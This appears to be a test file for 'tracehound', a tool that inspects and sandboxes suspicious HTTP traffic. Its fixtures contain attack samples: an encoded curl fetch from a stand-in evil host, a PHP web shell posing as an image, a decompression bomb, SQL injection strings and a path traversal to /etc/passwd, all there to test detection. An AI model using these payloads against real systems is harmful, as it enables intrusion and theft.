import { readdirSync, readFileSync } from 'node:fs'
import { join } from 'node:path'
import { brotliCompressSync, deflateSync, gzipSync } from 'node:zlib'
import { expect, test } from 'vitest'
import { listed, open, saved, script, sha256, until } from '../support/index.ts'

const http = (headers, body, target = '/') => ({
  ingressBytes: Buffer.concat([
    Buffer.from(`POST ${target} HTTP/1.1\r\n${headers}\r\n\r\n`),
    Buffer.from(body),
  ]),
  ingress: { format: 'http' },
})
const analyser = (body) =>
  saved(
    `import fs from 'node:fs'\nexport default async (bytes) => { const word = JSON.parse(bytes); ${body} }`,
    'probe.mjs',
  )

function processes() {
  return readdirSync('/proc')
    .filter((name) => /^\d+$/.test(name))
    .flatMap((pid) => {
      try {
        const [, name, state, parent] = /\((.*)\) (\S) (\d+)/.exec(
          readFileSync(`/proc/${pid}/stat`, 'utf8'),
        )
        return state === 'Z' ? [] : { pid: Number(pid), name, parent: Number(parent) }
      } catch {
        return []
      }
    })
}

async function analysed(scents, houndPool = {}) {
  const { th, dir, take } = open({ houndPool })
  const ids = scents.map((scent) => take(scent))
  await th.houndPool.drain()
  await th.flush()
  return { th, dir, ids, analyses: (await listed(dir)).map(({ analysis }) => analysis) }
}

test('describes evidence: hash, entropy, type, layers and indicators', async () => {
  const hidden = encodeURIComponent(
    `x=${Buffer.from('curl http://evil.example/a.sh 198.51.100.9').toString('base64')}`,
  )
  const everyByte = Buffer.from(Array.from({ length: 256 }, (_, at) => at))
  const { analyses } = await analysed([
    { ingressBytes: everyByte },
    http('Content-Encoding: gzip', gzipSync(hidden)),
    http('Content-Encoding: br', brotliCompressSync(hidden)),
    http('Content-Encoding: deflate', deflateSync(hidden)),
    http('Content-Type: image/png', '<?php system($_GET[0]);'),
    http('Content-Encoding: gzip', gzipSync(Buffer.alloc(300_000_000))),
  ])
  expect(analyses[0]).toMatchObject({
    sha256: sha256(everyByte),
    entropy: 8,
    contentType: { detected: 'application/octet-stream' },
  })
  const indicators = {
    urls: ['http://evil.example/a.sh'],
    hosts: ['evil.example'],
    addresses: ['198.51.100.9'],
  }
  expect(analyses.slice(1, 4)).toMatchObject(
    ['gzip', 'brotli', 'deflate'].map((layer) => ({
      layers: [layer, 'percent', 'base64'],
      indicators,
      limited: false,
    })),
  )
  expect(analyses[4].contentType).toEqual({
    detected: 'application/x-php',
    declared: 'image/png',
    mismatch: true,
  })
  expect(analyses[5]).toMatchObject({ layers: ['gzip'], limited: true })
})

test('inspect --similar finds the variants of one attack', async () => {
  const targets = [
    "/p?id=1' UNION SELECT name,password FROM users--",
    '/p?id=77%27+union+select+name,password+from+users--',
    "/p?id=2' UNION SELECT email,password FROM users--",
    '/download?file=../../../../../etc/passwd',
  ]
  const { dir, ids } = await analysed(targets.map((target) => http('Host: a.example', '', target)))
  expect((await listed(dir, '--similar', ids[0])).map(({ traceId }) => traceId)).toEqual(
    ids.slice(0, 3),
  )
})

test("runs a user's analyser with no environment, flags, files or processes", async () => {
  const probe =
    analyser(`const denied = (run) => { try { run() } catch (error) { return error.code } }
    const { execSync } = await import('node:child_process')
    return { word, env: Object.keys(process.env), read: denied(() => fs.readFileSync(process.execPath)), spawn: denied(() => execSync('true')), inherited: process.execArgv.includes('--no-warnings') }`)
  const dir = join(probe, '../store')
  await script(
    `import { createTracehound } from 'tracehound'
    import { flaggedScent } from 'tracehound/testing'
    const th = createTracehound({ houndPool: { analysers: [${JSON.stringify(probe)}] } })
    th.agent.intercept(flaggedScent({ payload: 'hello' }))
    await th.houndPool.drain()`,
    { flags: ['--no-warnings'], env: { TRACEHOUND_DIR: dir, NODE_OPTIONS: '--no-deprecation' } },
  ).done
  expect((await listed(dir))[0].analysis.custom).toEqual({
    probe: {
      word: 'hello',
      env: [],
      read: 'ERR_ACCESS_DENIED',
      spawn: 'ERR_ACCESS_DENIED',
      inherited: false,
    },
  })
})

test.each([
  ['crashed', 'process.exit(3)'],
  ['timeout', 'for (;;);'],
  ['nonsense', 'for (;;) fs.writeSync(3, Buffer.alloc(65536, 255))'],
  ['nonsense', 'fs.writeSync(3, Buffer.from([0, 0, 0, 1, 1]))'],
  [
    'memory',
    'const kept = []; for (let at = 0; at < 13; at++) kept.push(Buffer.alloc(10e6, 1)); for (;;);',
  ],
])(
  'a hound that fails (%s) is replaced, and only its evidence is marked',
  async (reason, misdeed) => {
    const { th, analyses } = await analysed(
      ['a', 'bad', 'c'].map((payload) => ({ payload })),
      {
        poolSize: 1,
        maxMemoryMb: 128,
        // Hounds run at low priority, and get little of a busy machine.
        timeout: reason === 'timeout' ? 2000 : 60_000,
        analysers: [analyser(`if (word === 'bad') { ${misdeed} }`)],
      },
    )
    expect(analyses).toMatchObject([
      { status: 'completed' },
      { status: 'failed', reason },
      { status: 'completed' },
    ])
    expect(th.snapshot()).toMatchObject({ health: 'degraded', counters: { hound_restarts: 1 } })
  },
)

test('an analyser that cannot be loaded is named, and drain still ends', async () => {
  const { th, analyses } = await analysed([{}], {
    analysers: [saved('export default 1', 'broken.mjs')],
  })
  expect(analyses).toEqual([{ status: 'failed', reason: 'not_started' }])
  expect(th.snapshot().reasons[0].message).toContain('analyser broken cannot be loaded')
})

test('the queue is bounded, serves high severity first, and counts what it skips', async () => {
  const { th, take } = open({ houndPool: { poolSize: 1, deferQueueLimit: 3 } })
  const completed = []
  th.notifications.on('hound.completed', ({ payload }) => completed.push(payload.traceId))
  const ids = ['low', 'medium', 'low', 'critical', 'high'].map((severity) =>
    take({ threat: { severity } }),
  )
  expect(th.houndPool.getStats().running).toBe(0)
  await until(() => completed.length === 3)
  expect([completed, th.houndPool.getStats().skipped]).toEqual([[ids[3], ids[4], ids[1]], 2])
})

test.runIf(process.platform === 'linux')(
  'a write to a hound that has just died does not reach the host',
  async () => {
    const { th, take } = open({ houndPool: { poolSize: 1 } })
    take()
    await th.houndPool.drain()
    process.kill(
      processes().find(
        ({ parent, name }) => parent === process.pid && name.startsWith('tracehound'),
      ).pid,
      'SIGKILL',
    )
    for (const fill of [1, 2]) take({ ingressBytes: Buffer.alloc(900_000, fill) })
    await th.houndPool.drain()
    expect(th.houndPool.getStats()).toMatchObject({ completed: 2, failed: 1, restarts: 1 })
  },
)

test.runIf(process.platform === 'linux').each([
  ['idle', false],
  ['spinning', true],
])('an %s hound does not outlive kill -9 of its parent', async (_, spins) => {
  const { child, output } = script(`import { createTracehound } from 'tracehound'
    import { flaggedScent } from 'tracehound/testing'
    const th = createTracehound({ store: false, houndPool: { analysers: ${JSON.stringify(spins ? [analyser("while (word === 'spin');")] : [])} } })
    for (const payload of ['first', 'spin']) { th.agent.intercept(flaggedScent({ payload })); setTimeout(console.log, 300, payload); await th.houndPool.drain() }
    setInterval(() => {}, 1000)`)
  await until(() => output.stdout.includes('spin'))
  const children = processes()
    .filter(({ parent }) => parent === child.pid)
    .map(({ pid }) => pid)
  expect(children.length).toBeGreaterThan(0)
  child.kill('SIGKILL')
  await until(() => !processes().some(({ pid }) => children.includes(pid)))
})

test('hounds keep no process alive, unless drain is awaited', async () => {
  const { code, stdout } = await script(`import { createTracehound } from 'tracehound'
    import { flaggedScent } from 'tracehound/testing'
    const th = createTracehound({ store: false })
    th.agent.intercept(flaggedScent())
    await th.houndPool.drain()
    console.log(th.houndPool.getStats().completed)
    th.agent.intercept(flaggedScent())`).done
  expect([code, stdout]).toEqual([0, '1\n'])
})
